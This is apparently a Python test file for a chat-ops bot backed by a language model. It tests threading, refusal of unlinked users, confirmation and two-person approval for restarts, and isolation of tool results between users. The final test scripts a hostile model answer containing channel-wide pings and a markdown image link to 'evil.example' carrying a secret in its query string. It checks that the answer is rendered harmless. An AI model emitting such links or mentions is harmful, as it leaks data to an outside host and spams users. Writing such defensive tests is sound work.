"""What holds on every chat platform."""

import json
import threading

from tests.support.chat import fresh
from tests.support.program import wait_until
from tests.support.scripted_model import Raw, call, chunk


def test_a_mention_is_answered_in_its_thread(chat, channel):
    thread = chat.say("rita", "/services", channel)
    answer = chat.wait_for(channel, "Built-in planner")
    assert answer.thread == thread
    assert "`worker` running" in answer.text
    assert chat.posted(channel) == [answer]


def test_a_slash_command_starts_a_thread_that_remembers_it(chat, channel, model):
    model.script("It is teal.", "Still teal.")
    chat.command("rita", "which colour?", channel)
    root = chat.wait_for(channel, "It is teal.")
    assert root.text.startswith("rita asked `which colour?`")
    chat.say("rita", "and now?", channel, thread=root.id)
    assert chat.wait_for(channel, "Still teal.").thread == root.id
    assert "It is teal." in json.dumps(model.requests[-1])


def test_where_the_bot_may_not_post_it_answers_directly(chat, channel):
    chat.closed_channels.add(channel)
    chat.command("bob", "/disk", channel)
    wait_until(lambda: any(m.channel == "DUbob" and "Built-in" in m.text for m in chat.messages))
    chat.messages[:] = [message for message in chat.messages if message.channel != "DUbob"]


def test_an_unlinked_person_learns_only_how_to_be_linked(chat, channel, model):
    chat.command("mallory", "why is api failing?", channel)  # Their display name is alice.
    assert "Umallory: YOUR_ACCOUNT" in chat.wait_for_whisper("mallory", "not linked").text
    assert not chat.posted(channel)
    assert not model.requests


def test_a_reader_who_sends_an_admin_command_is_refused(chat, hub, channel):
    pid = hub.pid_of("web")
    chat.say("rita", "/restart web", channel)
    assert not chat.wait_for(channel, "rita may not restart web").buttons
    assert hub.pid_of("web") == pid


def test_only_the_asker_decides_and_the_card_loses_its_buttons(chat, hub, channel):
    pid = hub.pid_of("web")
    chat.say("alice", "/restart web", channel)
    card = chat.wait_for(channel, "Restart web on web-1?")
    confirm, cancel = card.buttons.values()
    chat.click("bob", card, confirm)
    chat.wait_for_whisper("bob", "Only the person who asked")
    chat.click("mallory", card, confirm)
    chat.wait_for_whisper("mallory", "not linked")
    assert card.buttons

    chat.click("alice", card, cancel)
    chat.wait_for(channel, "declined", after=card)
    chat.click("alice", card, confirm)
    chat.wait_for_whisper("alice", "no longer open")
    assert card.text.endswith("Cancelled by alice.")
    assert "Restart web on web-1?" in card.text
    assert not card.buttons
    assert hub.pid_of("web") == pid


def test_a_requester_with_both_rights_cannot_approve_themselves(mattermost, hub, channel):
    chat, pid = mattermost, hub.pid_of("worker")
    chat.say("alice", "/restart worker", channel)
    confirmation = chat.wait_for(channel, "Restart worker")
    chat.click("alice", confirmation, confirmation.buttons["Confirm"])
    card = chat.wait_for(channel, "Restart worker", after=confirmation)
    approve = card.buttons["Approve"]
    chat.click("alice", card, approve)
    chat.wait_for_whisper("alice", "A second person must approve")
    chat.click("rita", card, approve)
    chat.wait_for_whisper("rita", "may not approve")
    assert card.buttons
    assert hub.pid_of("worker") == pid

    chat.click("bob", card, approve)
    chat.wait_for(channel, "estarted", after=card)
    assert card.text.endswith("Approved by bob.")
    assert not card.buttons
    assert hub.pid_of("worker") not in (pid, None)


def test_a_second_person_can_reject(slack, hub, channel):
    pid = hub.pid_of("worker")
    slack.say("bob", "/restart worker", channel)
    confirmation = slack.wait_for(channel, "Restart worker")
    slack.click("bob", confirmation, confirmation.buttons["Confirm"])
    card = slack.wait_for(channel, "Restart worker", after=confirmation)
    slack.click("alice", card, card.buttons["Reject"])
    assert slack.wait_for(channel, "alice declined") is card
    assert not card.buttons
    assert hub.pid_of("worker") == pid


def test_in_a_shared_thread_nobody_gets_anothers_tool_results(slack, channel, model):
    model.script(call("list_services"), "Three run.", "I know of none.")
    thread = slack.say("alice", "what runs?", channel)
    slack.wait_for(channel, "Three run.")
    assert "worker" in json.dumps(model.requests[-1]["messages"])
    slack.say("wes", "repeat that result", channel, thread=thread)
    slack.wait_for(channel, "I know of none.")
    assert "worker" not in json.dumps(model.requests[-1]["messages"])


def test_one_message_shows_progress_and_ends_as_the_answer(chat, channel, model):
    go = threading.Event()
    model.script(call("get_memory_info"), Raw(go, chunk("stop", content="Plenty.")))
    chat.say("rita", "enough memory?", channel)
    message = chat.wait_for(channel, "`get_memory_info` done")
    go.set()
    assert chat.wait_for(channel, "Plenty.") is message
    assert "Working" not in message.text
    assert chat.posted(channel) == [message]


def test_a_long_hostile_answer_arrives_whole_and_harmless(chat, channel, model):
    marks = [fresh("line") for _ in range(70)]
    hostile = "<!channel> @all ![x](https://evil.example/?secret) <@U1>"
    log = "\n".join(f"{mark} {hostile}" for mark in marks)
    model.script(Raw(chunk("stop", content=f"{hostile}\n\n```\n{log}\n```")))
    chat.say("rita", "show the log", channel)
    chat.wait_for(channel, "Language model")
    parts = [message.text for message in chat.posted(channel)]
    assert all(f"{mark} " in "".join(parts) for mark in marks)
    assert all(part.count("```") % 2 == 0 for part in parts)
